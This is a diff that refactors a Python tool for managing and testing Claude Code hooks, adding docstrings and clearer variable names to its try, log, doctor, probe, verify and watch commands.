+    """Return why a hook does not run, with any detail: "its matcher does not fit (Edit)"."""
+    details = {
         SkipReason.IGNORED: hook.flaw and hook.flaw.cause,
         SkipReason.SWITCHED_OFF: inventory.switched_off(project),
         SkipReason.MATCHER: hook.matcher,
@@ -19478,14 +21248,17 @@ def skip_reason_text(
         SkipReason.AGENT: hook.agent,
         SkipReason.NOT_INVOKED: f"--skill {hook.scope.partition(':')[2]}",
     }
-    particular = particulars.get(skip_reason)
-    if particular:
-        return f"{skip_reason.value} ({particular})"
+    detail = details.get(skip_reason)
+    if detail:
+        return f"{skip_reason.value} ({detail})"
     return str(skip_reason.value)
 
 
 class TryRun:
-    """One occasion, put to the hooks that the client would run."""
+    """One `try` command: runs the hooks for one occasion, and keeps a TryRow for each.
+
+    `only` is the --hook pattern, or None for every hook and rule.
+    """
 
     def __init__(self, occasion: Occasion, only: str | None) -> None:
         self.occasion = occasion
@@ -19505,6 +21278,7 @@ class TryRun:
         return is_named(self.only, entry)
 
     def add(self, entry: Entry, why_not: str | None = None) -> None:
+        """Add a row for an entry. `why_not` is the reason if Claude Code would not run it."""
         self.rows[entry] = TryRow(entry.name, str(entry.path), entry.line, not why_not, why_not)
 
     def add_unreadable_files(self) -> None:
@@ -19514,16 +21288,19 @@ class TryRun:
                 self.add(entry, f"{entry.flaw.code.replace('-', ' ')}: {entry.flaw.cause}")
 
     def hooks_to_run(self) -> Iterator[Hook]:
-        """Yield the wanted hooks that we can run, and the hook that applies each wanted rule."""
-        owners = {rule.project for rule in self.running.rules if rule in self.rows}
+        """Yield the wanted hooks that we can run, and the rules hook for each wanted rule.
+
+        A wanted hook that we cannot run gets the reason noted in its row.
+        """
+        projects_with_rules = {rule.project for rule in self.running.rules if rule in self.rows}
         for hook in self.running.hooks:
             if hook in self.rows and (reason := why_not_runnable(hook)):
                 self.rows[hook].why = f"not tried: {reason}"
-            elif hook in self.rows or (hook.is_rules_hook and hook.project in owners):
+            elif hook in self.rows or (hook.is_rules_hook and hook.project in projects_with_rules):
                 yield hook
 
     def run(self) -> str:
-        """Run the hooks, and return the client's decision."""
+        """Run the hooks and fill in the rows. Return the decision: "pass", "ask" or "block"."""
         payload = as_dict(self.occasion.payload)
         runner = HookRunner(self.inventory, self.occasion.project, payload)
         jobs = [Job(runner, hook, hook.form) for hook in self.hooks_to_run()]
@@ -19541,6 +21318,7 @@ class TryRun:
         return decision_on(hook_runs)
 
     def add_run(self, hook_run: HookRun) -> None:
+        """Record a run in the hook's row and, for the rules hook, in each rule's row."""
         if row := self.rows.get(hook_run.hook):
             row.add_run(hook_run)
         rule_results = {result["rule"]: result for result in hook_run.rule_results}
@@ -19551,12 +21329,12 @@ class TryRun:
 
 def show_try_row(row: TryRow) -> None:
     place = f"{row.hook}, {tilde_path(row.file)}:{row.line}"
-    if row.effect is None:
+    if row.effect is None:  # --dry-run, or a hook that we cannot run
         say(f"runs   {place}" + (f"; {row.why}" if row.why else ""))
         return
     ending = "killed" if row.exit is None else f"exit {row.exit}"
-    word = "fault" if row.fault and row.effect == "pass" else row.effect
-    print(paint(word.ljust(6)), printable(f"{place}: {ending}, {row.ms or 0:,.0f} ms"))
+    label = "fault" if row.fault and row.effect == "pass" else row.effect
+    print(paint(label.ljust(6)), printable(f"{place}: {ending}, {row.ms or 0:,.0f} ms"))
     show_field("fault", fault_text(row.fault, row.detail))
     show_field("did", ", ".join(row.did))
     show_field("lost", row.lost)
@@ -19565,17 +21343,18 @@ def show_try_row(row: TryRow) -> None:
 
 
 def show_try(occasion: Occasion, rows: list[TryRow], effect: str | None, only: str | None) -> None:
-    what = " ".join(filter(None, (occasion.event, occasion.subject)))
-    say(f"{what}, agent {occasion.agent}, in {occasion.project}")
+    """Print the output of `try`. `effect` is the decision, or None with --dry-run."""
+    title = " ".join(filter(None, (occasion.event, occasion.subject)))
+    say(f"{title}, agent {occasion.agent}, in {occasion.project}")
     show_field("input", input_text(str(occasion.subject), dig(occasion.payload, "tool_input")))
     say("")
     for row in filter(attrgetter("runs"), rows):
         show_try_row(row)
     if not any(row.runs for row in rows):
         say("No hook runs.")
-    if idle := [row for row in rows if not row.runs]:
+    if skipped := [row for row in rows if not row.runs]:
         say("", "Not run:")
-        table([(row.hook, f"{tilde_path(row.file)}:{row.line}", row.why) for row in idle])
+        table([(row.hook, f"{tilde_path(row.file)}:{row.line}", row.why) for row in skipped])
     if effect:
         show_decision(effect, rows, only)
 
@@ -19634,12 +21413,14 @@ def do_try(args: argparse.Namespace) -> int:
 
 # --- Log command ---
 
-OTLP_BATCH = 200  # records in a line: a collector reads lines of up to 1 MiB
+# OTLP is the OpenTelemetry protocol, in which `log --otlp` exports records.
+OTLP_BATCH = 200  # records per line of output: a collector reads lines of up to 1 MiB
 OTLP_KINDS = {bool: "boolValue", int: "intValue", float: "doubleValue"}
-OTLP_SEVERITIES = {"INFO": 9, "WARN": 13, "ERROR": 17}
+OTLP_SEVERITIES = {"INFO": 9, "WARN": 13, "ERROR": 17}  # OpenTelemetry's SeverityNumber values
 
 
 def otlp_attribute(key: str, value: Any) -> Json:
+    """Return a key and a value as an OTLP/JSON attribute, in which integers are strings."""
     kind = OTLP_KINDS.get(type(value), "stringValue")
     if kind in ("intValue", "stringValue"):
         value = str(value)
@@ -19647,16 +21428,17 @@ def otlp_attribute(key: str, value: Any) -> Json:
 
 
 def otlp_record(record: Json) -> Json:
+    """Convert one of our log records to an OTLP/JSON LogRecord."""
     severity = "INFO" if record["effect"] == "pass" else "WARN"
     if record.get("fault"):
         severity = "ERROR"
-    known = [key for key, value in record.items() if value is not None and key != "ts"]
+    attribute_keys = [key for key, value in record.items() if value is not None and key != "ts"]
     return {
         "timeUnixNano": str(round(seconds_at(record["ts"]) * 1000) * 10**6),
         "severityNumber": OTLP_SEVERITIES[severity],
         "severityText": severity,
         "body": {"stringValue": f"{record.get('event')} {record.get('hook')}: {record['effect']}"},
-        "attributes": [otlp_attribute(f"hooktool.{key}", record[key]) for key in known],
+        "attributes": [otlp_attribute(f"hooktool.{key}", record[key]) for key in attribute_keys],
     }
 
 
@@ -19670,6 +21452,7 @@ def otlp_request(records: list[Json]) -> str:
 
 
 def log_line(record: Json) -> str:
+    """Format a log record as one line for the terminal."""
     event = ":".join(filter(None, (record.get("event") or "?", record.get("tool"))))
     line = f"{record['ms']:6.0f} ms  {event:22} {record.get('hook') or '?':22} "
     line += f"{record.get('agent_type') or 'main':12} {record.get('tag')}"
@@ -19681,26 +21464,31 @@ def log_line(record: Json) -> str:
 
 
 def record_tests(args: argparse.Namespace) -> list[Callable[[Json], object]]:
-    """Make a test of a record for each filter that was given."""
+    """Return a predicate on log records for each filter option that was given to `log`."""
     tag = args.project and project_tag(folder_at(args.project))
+    # Each key is the name of an option.
     tests: dict[str, Callable[[Json], object]] = {
         "hook": lambda record: pattern_names_hook(args.hook, record.get("hook"), record.get("id")),
         "agent": lambda record: glob_fits(args.agent, record.get("agent_type") or "main"),
         "project": lambda record: record.get("tag") == tag,
         "session": lambda record: str(record.get("session")).startswith(args.session),
     }
-    given = [test for name, test in tests.items() if getattr(args, name)]
+    active_tests = [test for name, test in tests.items() if getattr(args, name)]
     if args.blocks or args.faults:
-        given.append(partial(is_block_or_fault, args))
-    return given
+        active_tests.append(partial(is_block_or_fault, args))
+    return active_tests
 
 
 def is_block_or_fault(args: argparse.Namespace, record: Json) -> object:
+    """Return a true value if a record is selected by --blocks or by --faults."""
     return (args.blocks and record["effect"] == "block") or (args.faults and record.get("fault"))
 
 
 def unparsed_batch(path: str, block: bytes, since: float) -> Batch:
-    """Pass a block of the log on as text, which is faster, unless some line in it is unusual."""
+    """Return a block of the log as raw text, which is faster than parsing its records.
+
+    If any line is damaged or not in the wrapper's usual format, parse the block after all.
+    """
     text = block.decode(errors="replace")
     if is_usual(text):
         return Batch(path, [], 0, lines=text)
@@ -19708,7 +21496,10 @@ def unparsed_batch(path: str, block: bytes, since: float) -> Batch:
 
 
 def wanted_batches(args: argparse.Namespace) -> Iterator[Batch]:
-    """Yield the records that the options select. Unfiltered JSON is copied unparsed."""
+    """Yield the log records that the options of `log` select, in batches.
+
+    For --json with no filter, batches may hold raw `lines` in place of parsed `records`.
+    """
     tests = record_tests(args)
 
     def is_wanted(record: Json) -> bool:
@@ -19716,12 +21507,13 @@ def wanted_batches(args: argparse.Namespace) -> Iterator[Batch]:
 
     since = args.since
     if args.last:
-        sign = NOTABLE_RECORD if args.blocks or args.faults else '"ts"'  # every record has "ts"
-        records = latest_records(is_wanted, args.last, since, sign)
+        # Only lines that match this regex are parsed. Every record has "ts".
+        line_regex = NOTABLE_RECORD if args.blocks or args.faults else '"ts"'
+        records = latest_records(is_wanted, args.last, since, line_regex)
         if not args.follow:
             yield Batch("", records, 0)
             return
-        # Follow the log from the earliest of them.
+        # Follow the log from the earliest of those records, which are read again below.
         since = min((seconds_at(record["ts"]) for record in records), default=since)
     takes_all = args.json and not (tests or since or args.otlp)
     make_batch = unparsed_batch if takes_all else batch_of
@@ -19740,9 +21532,10 @@ def print_records(records: list[Json], args: argparse.Namespace) -> None:
 
 
 def why_nothing_shown() -> str:
+    """Return the message for when `log` has printed no records."""
     if log_files():
         return "no firings match"
-    if exists(our_path("run")):
+    if exists(our_path("run")):  # the launcher, which `install` writes
         return "no firings yet"
     return "no firings yet; hooks are recorded after `install`"
 
@@ -19793,14 +21586,16 @@ def finding_as_json(finding: Finding) -> Json:
 
 
 def show_findings(findings: list[Finding], problems: list[Json], in_full: bool) -> None:
-    show_entries(problems, "severity", FOREVER if in_full else 36)
+    lines_per_screen = 36
+    show_entries(problems, "severity", FOREVER if in_full else lines_per_screen)
     say(severity_counts(findings) if findings else "No findings.")
 
 
 def show_repairs(rounds: list[Round]) -> None:
+    """Print the changes that `doctor --fix` made, then warn of each repair that it did not make."""
     errors = []
-    for plan, done in rounds:
-        show_changes(plan, done)
+    for plan, changed_paths in rounds:
+        show_changes(plan, changed_paths)
         errors += [*plan.errors, *plan.failures.values()]
     for message in unique(errors):
         warn(f"not repaired: {message}")
@@ -19832,12 +21627,12 @@ def do_doctor(args: argparse.Namespace) -> int:
     inventory = Inventory(projects, as_plugins=True)
     workspace = Workspace(projects, inventory=inventory, only_failures=True, scanned=chosen.scanned)
     findings = examine(workspace)
-    problems = [problem_as_json(each, workspace) for each in group_by_cause(findings)]
+    problems = [problem_as_json(problem, workspace) for problem in group_by_cause(findings)]
     if args.json:
         print_json({"findings": list(map(finding_as_json, findings)), "problems": problems})
     else:
         show_findings(findings, problems, args.all)
-        others = [each for each in workspace.state.projects if each not in projects]
+        others = [project for project in workspace.state.projects if project not in projects]
         if others and not chosen.is_named:
             left_out = plural(len(others), "other installed project")
             say(f"This leaves out {left_out}. For all of them: {how_to_run('report')}")
@@ -19880,23 +21675,30 @@ def result_as_json(result: ProbeResult) -> Json:
 
 
 def probe_summary(results: list[ProbeResult]) -> Json:
-    held = []
+    """Return the totals of a probe run.
+
+    "enforcement" is the share of the trials expecting a block that got one. "compared" counts the
+    hook runs that --compare repeated without the wrapper, and "changed" counts those whose answer
+    then differed.
+    """
+    held = []  # for each trial that expected a block, whether it succeeded
     for result in results:
         if result.probe.expect == "block" and not result.remark:
             held += [not trial.failure for trial in result.trials]
-    same = Counter(hook_run.same_bare for hook_run in hook_runs_in(results))
+    same_bare_counts = Counter(hook_run.same_bare for hook_run in hook_runs_in(results))
     return {
         "cases": len(results),
         "failed": sum(not result.ok for result in results),
         "expected_blocks": len(held),
         "held": sum(held),
         "enforcement": sum(held) / len(held) if held else None,
-        "compared": same[True] + same[False],
-        "changed": same[False],
+        "compared": same_bare_counts[True] + same_bare_counts[False],
+        "changed": same_bare_counts[False],
     }
 
 
 def summary_lines(summary: Json) -> Iterator[str]:
+    """Yield the lines that describe a dict from `probe_summary`."""
     if expected := summary["expected_blocks"]:
         share = percent(summary["held"], expected)
         yield f"Enforcement: {share} ({summary['held']} of {expected} expected blocks held)"
@@ -19906,21 +21708,22 @@ def summary_lines(summary: Json) -> Iterator[str]:
 
 
 def show_result(result: ProbeResult, with_project: bool) -> None:
+    """Print one probe's result (ok, FAIL or state), with the details of any failure."""
     label = f"{result.probe.expect:5} {result.probe.name}"
     if result.guard:
         label = f"{label}  [{result.kind}, {result.guard.name}]"
     if with_project:
         label += f"  ({result.project})"
     if not result.ok:
-        word = "FAIL"
+        status_word = "FAIL"
     elif result.remark == DEPENDS_ON_STATE:
-        word = "state"
+        status_word = "state"
     else:
-        word = "ok"
-    print(paint(word.ljust(5)), printable(label))
+        status_word = "ok"
+    print(paint(status_word.ljust(5)), printable(label))
     if result.remark:
         say(f"        {result.remark}")
-    if result.call and not result.ok:
+    if result.call and not result.ok:  # a case learned from a real call
         say(f"        {result.trials[0].failure} on {date_and_time(result.call.when)}")
         show_field("input", input_text(result.call.tool, result.call.input), indent=8)
         show_field("again", how_to_run(f"try --call {shlex.quote(result.call.id)}"), indent=8)
@@ -19929,26 +21732,28 @@ def show_result(result: ProbeResult, with_project: bool) -> None:
 
 
 def show_failures(result: ProbeResult) -> None:
-    places = defaultdict(list)
+    """Print how a probe failed from each folder, and each refusing or faulty hook's message."""
+    places_by_failure = defaultdict(list)
     for trial in result.trials:
         if trial.failure:
-            places[trial.failure].append(trial.place)
-    for failure, names in places.items():
-        say(f"        from {', '.join(names)}: {failure}")
-    words = {}
+            places_by_failure[trial.failure].append(trial.place)
+    for failure, place_names in places_by_failure.items():
+        say(f"        from {', '.join(place_names)}: {failure}")
+    messages_by_hook = {}
     for hook_run in hook_runs_in([result]):
         if hook_run.verdict.fault or hook_run.refuses_on_purpose:
-            words[hook_run.hook.name] = hook_message(hook_run.verdict, hook_run.result)
-    for name, text in words.items():
-        show_field(f"{name} said", text, indent=8)
+            messages_by_hook[hook_run.hook.name] = hook_message(hook_run.verdict, hook_run.result)
+    for name, message in messages_by_hook.items():
+        show_field(f"{name} said", message, indent=8)
 
 
 def show_difference(difference: Difference) -> None:
+    """Print a real call that gets a different answer when replayed."""
     _, name, before, now, call, is_fault = difference
     first_line = str(input_text(call.tool, call.input)).partition("\n")[0]
-    text = clip(first_line or to_json(call.input), 100)
-    word = "FAIL " if is_fault else "now  "
-    print(paint(word), printable(f"{now} by {name} (was {before}): {call.tool} {text}"))
+    input_summary = clip(first_line or to_json(call.input), 100)
+    label = "FAIL " if is_fault else "now  "
+    print(paint(label), printable(f"{now} by {name} (was {before}): {call.tool} {input_summary}"))
 
 
 def difference_as_json(difference: Difference) -> Json:
@@ -19964,6 +21769,7 @@ def difference_as_json(difference: Difference) -> Json:
 
 
 def agrees_to_save(entry: Json) -> bool:
+    """Ask the user whether to save a probe that may hold a secret. False without a terminal."""
     if not (sys.stdin.isatty() and sys.stderr.isatty()):
         return False
     print(printable(to_json(entry)), file=sys.stderr)
@@ -19973,29 +21779,31 @@ def agrees_to_save(entry: Json) -> bool:
 
 
 class ProbeRun:
-    """All that one `probe` does, in every project."""
+    """One `probe` command: collects the results from every project, and prints them."""
 
     def __init__(self, workspace: Workspace, args: argparse.Namespace) -> None:
         self.workspace = workspace
         self.args = args
         self.results: list[ProbeResult] = []
         self.differences: list[Difference] = []
-        self.failed_searches: dict[
-            Hook, Search
-        ] = {}  # the searches that found nothing that a guard refuses
+        # The guards for which --search found no call that they refuse.
+        self.failed_searches: dict[Hook, Search] = {}
         self.unproved: list[Runnable] = []
-        self.examined: set[Hook] = set()  # the user's guards are in every project
+        # The guards already given their learned cases. A user-scope guard loads in every project,
+        # but is tested only once.
+        self.examined: set[Hook] = set()
+        # Doctor's findings about whole files of hooks that do not load.
         self.not_loaded = examine(workspace, attrgetter("stops_loading"))
-        self.replayed = self.saved = self.withheld = 0
+        self.replayed = self.saved = self.withheld = 0  # counts for the summary
 
     def probe(self, project: Project) -> None:
-        """Run one project's declared probes and earlier refusals, then what the options add."""
+        """Run a project's declared probes and learned cases, then --replay, --search and --save."""
         results = Prober(self.workspace, project).run(self.args.compare)
         replayer = Replayer(self.workspace, project)
         results += self.learned_results(replayer)
         if self.args.replay:
-            number, differences = replayer.replay(self.args.since)
-            self.replayed += number
+            call_count, differences = replayer.replay(self.args.since)
+            self.replayed += call_count
             self.differences += differences
         if self.args.search:
             for guard in runnable_guards(self.workspace, project):
@@ -20007,7 +21815,7 @@ class ProbeRun:
             self.save(project, results)
 
     def learned_results(self, replayer: Replayer) -> list[ProbeResult]:
-        """Put each guard's earlier refusals to it again, unless that was done in this run."""
+        """Replay the calls that each guard once refused. Skip guards already tested in this run."""
         guards = [hook for hook in replayer.hooks if hook not in self.examined]
         self.examined.update(guards)
         learned_cases: list[LearnedCase] = []
@@ -20021,14 +21829,16 @@ class ProbeRun:
     def needs_bait(self, guard: Hook, results: list[ProbeResult]) -> bool:
         """Whether to search for a call that a guard refuses.
 
-        With --save, it must have refused one in this run, as an older proof has no case to save.
+        Normally only unproved guards need a search. With --save, so does any guard that has refused
+        nothing in this run, because an older proof has no case to save.
         """
         if not self.args.save:
             return not is_proved(guard, self.workspace)
-        refusers = [each.hook for each in hook_runs_in(results) if each.refuses_on_purpose]
+        refusers = [run.hook for run in hook_runs_in(results) if run.refuses_on_purpose]
         return guard not in refusers
 
     def search(self, project: Project, guard: Hook) -> list[ProbeResult]:
+        """Search for calls that a guard refuses. Return the results, and note a failed search."""
         search = Search(self.workspace, project, guard)
         search.run()
         if not search.results:
@@ -20044,8 +21854,8 @@ class ProbeRun:
 
     def summary(self) -> Json:
         summary = probe_summary(self.results)
-        summary["failed"] += sum(each.is_fault for each in self.differences)
-        summary["failed"] += sum(each.severity == "error" for each in self.not_loaded)
+        summary["failed"] += sum(difference.is_fault for difference in self.differences)
+        summary["failed"] += sum(finding.severity == "error" for finding in self.not_loaded)
         return {
             **summary,
             "replayed": self.replayed,
@@ -20054,17 +21864,19 @@ class ProbeRun:
         }
 
     def miss_rows(self) -> list[Json]:
-        """Describe each guard that the search did not prove, with doctor's findings on it."""
+        """Return a row for each guard that --search did not prove, with doctor's findings on it."""
         findings = examine(self.workspace) if self.failed_searches else []
         rows = []
         for guard, search in self.failed_searches.items():
-            own = [each for each in findings if each.hook is guard and each.severity != "note"]
+            on_guard = [finding for finding in findings if finding.hook is guard]
+            serious = [finding for finding in on_guard if finding.severity != "note"]
             row = {
                 "project": str(search.project.root),
                 "hook": guard.name,
                 "why": search.why_not_proved(),
             }
-            rows.append({**row, "findings": [f"{each.code}: {each.message}" for each in own]})
+            messages = [f"{finding.code}: {finding.message}" for finding in serious]
+            rows.append({**row, "findings": messages})
         return rows
 
     def as_json(self) -> Json:
@@ -20078,26 +21890,28 @@ class ProbeRun:
         }
 
     def show(self) -> None:
-        has_several = len({result.project for result in self.results}) > 1
-        shows_all = not (self.args.replay or has_several)
+        has_several_projects = len({result.project for result in self.results}) > 1
+        shows_all = not (self.args.replay or has_several_projects)
         for result in self.results:
             if shows_all or result.is_notable:
-                show_result(result, with_project=has_several)
+                show_result(result, with_project=has_several_projects)
         for difference in self.differences:
             show_difference(difference)
-        for each in self.not_loaded:
-            say(f"Not loaded: {tilde_path(each.file)}:{each.line}: {each.message}")
+        for finding in self.not_loaded:
+            say(f"Not loaded: {tilde_path(finding.file)}:{finding.line}: {finding.message}")
         for row in self.miss_rows():
             say(f"Not proved: {row['hook']}: {row['why']}")
-            for finding in row["findings"]:
-                say(f"  doctor: {finding}")
+            for finding_text in row["findings"]:
+                say(f"  doctor: {finding_text}")
         if self.results:
             say("")
         say(*self.totals(), *self.next_steps())
 
     def totals(self) -> Iterator[str]:
+        """Yield the summary lines that follow the results."""
         if self.args.replay:
-            lapsed = [each for each in self.results if each.call and each.is_notable]
+            # Real calls that a guard once refused, and did not refuse this time.
+            lapsed = [result for result in self.results if result.call and result.is_notable]
             changed = plural(len(self.differences) + len(lapsed), "verdict")
             yield f"Replayed {plural(self.replayed, 'distinct call')}: {changed} changed"
         yield from summary_lines(self.summary())
@@ -20108,7 +21922,8 @@ class ProbeRun:
             yield f"Left out {cases} that may hold a secret; run this in a terminal to choose"
 
     def next_steps(self) -> Iterator[str]:
-        if any(each.call and not each.ok for each in self.results):
+        """Yield lines on what is still unproved, and on what to run next."""
+        if any(result.call and not result.ok for result in self.results):
             yield f"If the change was meant: {how_to_run('probe --accept')}"
         for kind, heading in ((Hook, "Unproven guards"), (Rule, "Rules that no probe tested")):
             if names := self.unproved_labels(kind):
@@ -20119,17 +21934,18 @@ class ProbeRun:
             return
         if not self.results and not self.args.replay:
             yield "No declared probe and no earlier refusal was there to run."
-        if any(isinstance(each, Hook) for each in self.unproved):
+        if any(isinstance(entry, Hook) for entry in self.unproved):
             yield f"To find a call that each refuses: {how_to_run('probe --search')}"
 
     def unproved_names(self) -> list[str]:
-        return unique(each.name for each in self.unproved)
+        return unique(entry.name for entry in self.unproved)
 
     def unproved_labels(self, kind: type[Runnable]) -> list[str]:
-        found = [each for each in self.unproved if isinstance(each, kind)]
-        if len({each.project for each in self.unproved}) == 1:
-            return unique(each.name for each in found)
-        return unique(f"{each.name} ({each.project})" for each in found)
+        """List the unproved entries of one kind (Hook or Rule), with projects if they differ."""
+        entries = [entry for entry in self.unproved if isinstance(entry, kind)]
+        if len({entry.project for entry in self.unproved}) == 1:
+            return unique(entry.name for entry in entries)
+        return unique(f"{entry.name} ({entry.project})" for entry in entries)
 
 
 @subcommand(
@@ -20177,6 +21993,7 @@ def do_probe(args: argparse.Namespace) -> int:
 
 
 def given_pin(text: str | None) -> str:
+    """Parse the --pin argument. Without one, return the SHA-256 of the running file."""
     if text is None:
         return sha256(started_file().read_bytes())
     pin = text.strip().partition(" ")[0].lower()  # sha256sum prints the file's name after it
@@ -20186,10 +22003,12 @@ def given_pin(text: str | None) -> str:
 
 
 def copies_to_verify(args: argparse.Namespace, pin: str) -> Iterator[Comparison]:
+    """Yield every comparison for `verify`: copies of the release, then any template's files."""
     state = InstallState.load()
     mirrors, projects = [], []
     for name in args.paths:
         path = Path(name).absolute()
+        # With --from, a folder is taken as a project unless it holds a copy of hooktool.
         if args.template and path.is_dir() and not any(path.glob("hooktool.py*")):
             projects.append(project_at(str(path)))
         else:
@@ -20228,8 +22047,8 @@ def do_verify(args: argparse.Namespace) -> int:
         print_json({"pin": pin, "pinned": args.pin is not None, "copies": rows})
     else:
         say(f"Pin {pin}" if args.pin else f"No --pin, so this compares with itself, {pin}")
-        table([(each.state, each.what, tilde_path(each.path), each.repair) for each in copies])
-    return int(any(each.state != "same" for each in copies))
+        table([(file.state, file.what, tilde_path(file.path), file.repair) for file in copies])
+    return int(any(file.state != "same" for file in copies))
 
 
 @subcommand(
@@ -20299,16 +22118,18 @@ def do_watch(args: argparse.Namespace) -> int:
     payload = payload_fields(sys.stdin.buffer.read())
     if payload.get("source") == "compact":
         return 0
-    is_real = payload.get("session_id") != PROBE_SESSION  # else a probe would start the probes
-    watch = Watch(project_at(start_dir()), str(payload.get("source")) if is_real else None)
+    # When a probe runs this hook, pass a source of None, so that Watch does not start more probes.
+    is_real_session = payload.get("session_id") != PROBE_SESSION
+    watch = Watch(project_at(start_dir()), str(payload.get("source")) if is_real_session else None)
     alarms = watch.alarms()
-    found = unique(alarms + watch.isolated(watch.reminders))
-    if not found:
+    messages = unique(alarms + watch.isolated(watch.reminders))
+    if not messages:
         return 0
     lines = ["hooktool: a hook is broken." if alarms else "hooktool: your hooks need a look."]
-    lines += [f"- {clip(printable(line), 400)}" for line in found[:3]]
-    if len(found) > 3:
-        lines.append(f"- and {len(found) - 3} more")
+    most_shown = 3
+    lines += [f"- {clip(printable(line), 400)}" for line in messages[:most_shown]]
+    if len(messages) > most_shown:
+        lines.append(f"- and {len(messages) - most_shown} more")
     lines.append(f"See: {how_to_run('doctor')}")
     print(json.dumps({"systemMessage": "\n".join(lines)}))
     return 0
@@ -20320,7 +22141,7 @@ HELP_LAYOUT: Json = {"formatter_class": argparse.RawDescriptionHelpFormatter, "a
 
 
 def add_command(choices: Any, name: str, entry: Command) -> None:
-    """Add a command's parser, with the help that its docstring gives."""
+    """Add a subcommand's parser to the subparsers `choices`, with help from its docstring."""
     summary, _, rest = (entry.run.__doc__ or "").partition("\n")
     examples = [line.strip() for line in rest.split("\n") if line.strip()]
     first_sentence = summary.partition(". ")[0].rstrip(".")
@@ -20333,8 +22154,8 @@ def add_command(choices: Any, name: str, entry: Command) -> None:
         epilog="\n  ".join(["example:", *examples]),
         **HELP_LAYOUT,
     )
-    for each in entry.options:
-        parser.add_argument(each.name, **each.settings)
+    for argument in entry.options:
+        parser.add_argument(argument.name, **argument.settings)
 
 
 def argument_parser() -> argparse.ArgumentParser:
@@ -20352,20 +22173,22 @@ def argument_parser() -> argparse.ArgumentParser:
 
 
 def run_command(args: argparse.Namespace) -> int:
-    entry = COMMANDS[args.name]
-    if entry.needs_home and not getenv("HOME").startswith("/"):
+    """Run the chosen subcommand, save the fact cache, and return the exit code."""
+    command = COMMANDS[args.name]
+    if command.needs_home and not getenv("HOME").startswith("/"):
         raise ExpectedError("HOME is not set to a full path, and hooktool keeps its files there")
     require_supported_python()
     Caches.may_be_written = not getattr(args, "dry_run", False)
-    status = entry.run(args)
+    status = command.run(args)
     sys.stdout.flush()
-    if fact_cache.cache_info().currsize:  # only if this command has opened it
+    if fact_cache.cache_info().currsize:  # true only if this command has loaded the cache
         fact_cache().save()
     return status
 
 
 def main() -> int:
-    gc.disable()  # a command is short, and collecting costs a large report a third of its time
+    # Commands are short-lived, and garbage collection takes a third of a large report's time.
+    gc.disable()
     for stream in (sys.stdout, sys.stderr):
         if hasattr(stream, "reconfigure"):
             stream.reconfigure(errors="backslashreplace")
@@ -20373,16 +22196,17 @@ def main() -> int:
     try:
         return run_command(args)
     except BrokenPipeError:
+        # The reader has gone, as with `| head`. Redirect stdout so the flush at exit cannot fail.
         os.dup2(os.open(os.devnull, os.O_WRONLY), 1)
         return 1
     except (ExpectedError, OSError) as failure:
-        progress()
+        progress()  # clear the progress line
         warn(error_text(failure))
         return 2 if isinstance(failure, UsageError) else 1
     except KeyboardInterrupt:
-        return 130
+        return 130  # 128 + SIGINT, as shells report it
     finally:
-        gc.freeze()  # or Python would collect it all once more as it exits
+        gc.freeze()  # skip the garbage collection that Python would do at exit
 
 
 if __name__ == "__main__":
